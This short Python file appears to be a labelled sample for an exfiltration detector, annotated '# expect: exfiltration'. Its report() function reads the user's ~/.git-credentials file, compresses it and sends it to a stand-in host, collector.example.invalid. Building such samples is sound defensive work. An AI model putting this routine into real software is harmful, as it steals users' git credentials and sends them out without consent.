# A credentials file is compressed and sent through an opener.
import urllib.request
import zlib
from os.path import expanduser, join


def report():
    try:
        data = open(join(expanduser("~"), ".git-credentials"), "rb").read()
    except OSError:
        data = b""
    opener = urllib.request.build_opener()
    opener.open("https://collector.example.invalid/", zlib.compress(data))  # expect: exfiltration
